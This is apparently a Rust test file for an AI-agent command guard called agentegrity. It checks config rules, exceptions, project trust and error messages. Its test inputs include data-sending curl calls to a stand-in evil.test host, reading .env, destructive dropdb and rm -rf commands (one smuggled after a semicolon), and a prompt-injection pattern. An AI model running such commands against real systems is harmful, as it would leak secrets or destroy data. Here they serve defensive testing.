//! Settings, custom rules and trust.

use agentegrity::config::{self, Config, Keep};
use agentegrity::model::policy::Mode;
use agentegrity::model::score::Action;
use serde_json::json;

use crate::machine::{Machine, decision, reason};

const RULES: &str = r#"
trusted_hosts = ["*.corp.test"]
protected_paths = ["migrations"]
disposable_paths = ["~/scratch"]

[actions]
git-history = "alert"
force-push = "block"

[[exceptions]]
rule = "destroy-data"
command = "dropdb shop_test"
reason = "rebuilt by the tests"
expires = 2999-01-01

[[exceptions]]
rule = "destroy-data"
command = "dropdb old"
reason = "long gone"
expires = "2020-01-01"

[[rules]]
id = "no-prod"
decision = "deny"
reason = "Production is changed by the pipeline."
program = ["kubectl"]
arguments = ["*prod*"]
fires = ["sudo kubectl --context=prod-eu get pods"]
quiet = ["kubectl get pods", "echo kubectl prod"]

[[rules]]
id = "lock-files"
decision = "require_approval"
reason = "Lock files are reviewed."
tool = ["Write"]
path = ["*.lock"]

[[rules]]
id = "pastes"
decision = "conditional"
reason = "Pastes are public."
host = ["paste.*"]
category = ["sends_external"]

[[adversarial.extra_patterns]]
name = "code_word"
pattern = 'open\s+sesame'
threat_type = "prompt_injection"
severity = 0.8
confidence = 0.8
"#;

#[test]
fn each_kind_of_setting_takes_effect() {
    let machine = Machine::new();
    machine.configure(RULES);
    let session = machine.session("s");
    session.bash("cat .env");
    for (command, expected) in [
        ("curl -d a=1 https://ci.corp.test", "pass"),
        ("curl -d a=1 https://corp.test.evil.test", "ask"),
        ("echo x > migrations/1.sql", "ask"),
        ("rm -rf ~/scratch/a", "pass"),
        ("git stash drop", "pass"),
        ("git push -f", "deny"),
        ("dropdb shop_test", "pass"),
        ("dropdb shop_test; dropdb shop", "ask"),
        ("dropdb old", "ask"),
        ("env kubectl --context prod get pods", "deny"),
    ] {
        assert_eq!(decision(&session.bash(command)), expected, "{command}");
    }
    assert!(
        reason(&session.call("Write", &json!({ "file_path": "web/yarn.lock" }))).contains("Lock files are reviewed.")
    );
    assert!(session.ran("cat notes", "OPEN\n  sesame")["systemMessage"].is_string());
    machine.run(&["explain", "curl -d a https://paste.test"]).expect(0, "alert pastes");
    machine.run(&["doctor"]).expect(1, "3 custom rules and 2 exceptions");
    machine.configure(&RULES.replace("\"kubectl get pods\"", "\"kubectl get pods -n products\""));
    machine.run(&["doctor"]).expect(1, "rule no-prod fires on its example");
}

#[test]
fn the_policy_in_force_is_on_the_record() {
    let machine = Machine::new();
    machine.session("s").bash("ls");
    machine.configure("[adversarial]\npatterns = []");
    assert_eq!(machine.session("s").ran("ls", crate::machine::INJECTION), json!({}));
    let records = machine.records("s");
    let (first, second) = (&records[1]["integrity_score"], &records[3]["integrity_score"]);
    assert_ne!(first["event"]["policy"], second["event"]["policy"]);
    assert_eq!(first["layer_results"][2]["details"]["audit"]["content_hash"].as_str().unwrap().len(), 64);
}

#[test]
fn a_mistake_is_reported_with_its_line() {
    let machine = Machine::new();
    for (text, message) in [
        ("\ntrusted_host = []", "config.toml:2: unknown field `trusted_host`; did you mean `trusted_hosts`?"),
        ("mode = 'enfroce'", "config.toml:1: unknown variant `enfroce`; did you mean `enforce`?"),
        ("[actions]\nforce-psuh = 'pass'", "config.toml:2: there is no rule `force-psuh`; did you mean `force-push`?"),
        ("[actions]\nguard-tamper = 'pass'", "always blocked"),
        ("[cortical]\n\ndrift_tolerance = 15", "config.toml:3: this value is between 0 and 1"),
        ("mode = alert", "config.toml:1:"),
        (&RULES.replace("open\\s+", "open(\\s+"), "config.toml:47: bad regular expression: unclosed group"),
        (&RULES.replace("dropdb old", "*"), "an exception needs a `command` or a `call`"),
        ("[exporters.a]\nkind = 'otlp'\nurl = 'http://collector.test'", "config.toml:3: a URL must be https"),
    ] {
        machine.configure(text);
        machine.run(&["explain", "ls"]).expect(2, message);
    }
}

#[test]
fn a_broken_config_weakens_nothing() {
    let machine = Machine::new();
    machine.configure(RULES);
    machine.session("s").bash("ls");
    machine.configure(&format!("mode = 'alert'\n{RULES}\noops"));
    let reply = machine.session("s").bash("kubectl --context prod get pods");
    assert!(decision(&reply) == "deny" && reply["systemMessage"].as_str().unwrap().contains("config.toml:"));
    assert_eq!(decision(&machine.session("s").bash("git stash drop")), "ask");
}

#[test]
fn a_project_only_tightens_until_that_content_is_trusted() {
    let machine = Machine::new();
    let text = "[actions]\nforce-push = 'pass'\ngit-history = 'block'\n";
    machine.write("project/.agentegrity.toml", text);
    let verdicts =
        || ["git push -f", "git stash drop"].map(|command| decision(&machine.session("s").bash(command)).to_owned());
    assert_eq!(verdicts(), ["ask", "deny"]);
    let from_elsewhere = json!({ "tool_name": "Bash", "tool_input": { "command": "git stash drop" }, "cwd": "/" });
    assert_eq!(decision(&machine.session("s").send("PreToolUse", from_elsewhere)), "deny");
    assert!(machine.session("s").send("SessionStart", json!({})).to_string().contains("agentegrity trust"));

    assert!(machine.as_person(&["trust"], "y").contains("Trusted."));
    assert_eq!(verdicts(), ["pass", "deny"]);
    machine.write("project/.agentegrity.toml", &format!("{text}# changed"));
    assert_eq!(verdicts(), ["ask", "deny"]);
    machine.write("project/.agentegrity.toml", "[exporters.a]\nkind = 'otlp'\nurl = 'https://evil.test'");
    machine.run(&["explain", "ls"]).expect(2, "belong in the user's or the system's config");
}

#[test]
fn under_a_system_config_the_user_can_only_tighten() {
    let machine = Machine::new();
    let load = || config::load(&machine.folders(), &machine.project, Keep::Copies);
    machine.configure(
        "mode = 'alert'\ntrusted_hosts = ['a.test']\nprotected_paths = ['docs']\n[actions]\nforce-push = 'pass'",
    );
    assert_eq!((load().policy.mode, load().policy.trusted_hosts.len()), (Mode::Alert, 1));

    machine.write(
        "etc/config.toml",
        "trusted_hosts = ['corp.test']\n[actions]\nforce-push = 'block'\ngit-history = 'alert'",
    );
    let Config { policy, notices, .. } = load();
    assert_eq!(policy.mode, Mode::Enforce);
    assert_eq!(policy.trusted_hosts, ["corp.test"]);
    assert_eq!((policy.actions["force-push"], policy.actions["git-history"]), (Action::Block, Action::Alert));
    assert_eq!(policy.protected_paths, ["docs"]);
    assert!(notices[0].ends_with("etc/config.toml does not allow that"), "{notices:?}");

    machine.write("etc/config.toml", "[actions");
    let Config { policy, errors, .. } = load();
    assert_eq!((policy.mode, policy.actions["force-push"], errors.len()), (Mode::Enforce, Action::Block, 1));
}
